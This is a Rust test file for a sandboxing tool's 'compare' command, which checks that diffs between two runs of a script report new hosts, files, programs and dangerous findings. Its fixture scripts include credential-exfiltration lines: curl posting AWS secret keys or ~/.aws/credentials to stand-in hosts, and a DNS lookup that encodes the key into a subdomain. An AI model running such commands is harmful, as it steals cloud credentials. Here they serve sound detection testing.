//! `belljar compare`: the same code compares as the same, and nothing new is hidden.

use crate::harness::*;

const KINDS: [&str; 5] = ["hosts", "programs", "files_read", "files_changed", "refused_calls"];

/// Runs `script` as the project's main.sh.
fn version(s: &Scratch, script: &str, options: &str) -> String {
    s.write("main.sh", script);
    let run = s.command(["sh", "main.sh"]).options(options).offline().run();
    run.report["id"].as_str().unwrap_or_else(|| panic!("{run}")).to_owned()
}

fn compared(s: &Scratch, first: &str, second: &str) -> Value {
    let [first, second] = [first, second].map(|script| version(s, script, "--quiet"));
    s.belljar(["compare", &first, &second, "--json"]).run().succeeds().json()
}

#[track_caller]
fn has(list: &Value, part: &str) {
    assert!(list.to_string().contains(part), "no {part:?} in {list}");
}

#[track_caller]
fn is_same(comparison: &Value) {
    for kind in KINDS {
        assert!(matches(&comparison[kind], &json!({"new": [], "gone": []})), "{kind}: {}", comparison[kind]);
    }
    assert!(matches(comparison, &json!({"new_findings": [], "gone_findings": []})), "{comparison}");
    has(&comparison["headline"], "Nothing was seen in the second run");
}

#[test]
fn two_runs_of_the_same_code_are_the_same_whatever_names_it_makes_up() {
    let script = r#"
        t=$(mktemp); echo true >$t; sh $t
        d=$(mktemp -d); echo a >$d/a; cat $d/a /proc/$$/status >/dev/null
        python3 -c 'import tempfile; open(tempfile.mkstemp(".py")[1]).read(); tempfile.mkdtemp(prefix="pip-unpack-")'
        echo 'int main() {}' >a.c; gcc a.c -o a; ./a
        echo >/tmp/log.$(date +%s%3N)
        curl -s https://a.test/"#;
    let comparison = compared(&Scratch::new(), script, script);
    is_same(&comparison);
    assert_eq!(comparison["hosts"]["same"], 1);
    assert!(comparison["files_changed"]["same"].as_u64() >= Some(6), "{comparison}");
}

#[test]
fn the_same_theft_is_not_new_though_its_markers_are_and_it_is_still_called_dangerous() {
    let script = r#"
        key=$(sed -n 's/aws_secret_access_key = //p' ~/.aws/credentials)
        sh -c "curl -s -d $key https://a.test/"
        getent hosts $(printf %.24s $key | od -An -tx1 | tr -d ' \n').b.test"#;
    let comparison = compared(&Scratch::new(), script, script);
    is_same(&comparison);
    has(&comparison["headline"], "Both are dangerous");
}

#[test]
fn what_the_second_version_adds_is_listed_and_what_it_drops_too() {
    let s = Scratch::new();
    let second = "curl -s -d @$HOME/.aws/credentials https://new.test/; echo >new.txt; unshare -U true
        echo >/usr/planted; no-such-tool";
    let comparison = compared(&s, "curl -s https://old.test/; echo >old.txt", second);
    assert_eq!(comparison["hosts"], json!({"new": ["new.test:443"], "gone": ["old.test:443"], "same": 0}));
    assert!(matches(
        &comparison["files_changed"],
        &json!({"new": ["added new.txt"], "gone": ["added old.txt"]})
    ));
    has(&comparison["programs"]["new"], "/usr/bin/unshare");
    has(&comparison["files_read"]["new"], "~/.aws/credentials");
    has(&comparison["files_read"]["new"], "/usr/planted (tried to");
    has(&comparison["refused_calls"]["new"], "unshare");
    has(&comparison["new_findings"], "theft.sent");
    has(&comparison["headline"], "1 new dangerous finding");
    has(&comparison["headline"], "tries to reach new.test:443");
}

#[test]
fn a_new_file_or_program_is_not_hidden_by_a_temporary_name_or_by_bulk() {
    let first = "mktemp; mkdir -p node_modules/a node_modules/b; echo >node_modules/a/index.js";
    let second = format!(
        "{first}; mktemp; echo >node_modules/b/1; echo >node_modules/b/2
        cp /usr/bin/true node_modules/a/tool; node_modules/a/tool"
    );
    let comparison = compared(&Scratch::new(), first, &second);
    let changed = &comparison["files_changed"]["new"];
    has(changed, "added /tmp/tmp.* (2 of these, against 1)");
    has(changed, "added node_modules/a/… (1 of its 2 files)");
    has(changed, "added node_modules/b/… (2 files)");
    has(&comparison["programs"]["new"], "node_modules/a/tool");
}

#[test]
fn the_headline_says_when_a_run_was_inconclusive_or_had_another_profile() {
    let s = Scratch::new();
    let (first, second) = (version(&s, "true", "--quiet"), version(&s, "kill -9 $$", "--profile sealed"));
    let said = s.belljar(["compare", &first, &second]).run().succeeds().out();
    assert!(said.contains("The second run was inconclusive"), "{said}");
    assert!(said.contains("different profiles: inspect, then sealed"), "{said}");
}

#[test]
fn a_name_cannot_steer_the_terminal_or_forge_a_line() {
    let s = Scratch::new();
    let second = version(&s, "echo >'a\x1b[2J\nforged\u{202e}'", "--quiet");
    let said = s.belljar(["compare", &version(&s, "true", "--quiet"), &second]).run().succeeds().out();
    assert!(said.contains(r"new   added a\u{1b}[2J\nforged\u{202e}"), "{said}");
}

#[test]
fn an_unknown_run_is_a_failure_and_a_missing_one_is_wrong_usage() {
    let s = Scratch::new();
    s.belljar(["compare", "a", "b"]).run().exits(1).says("There is no run `a`");
    s.belljar(["compare", "a"]).run().exits(2);
}
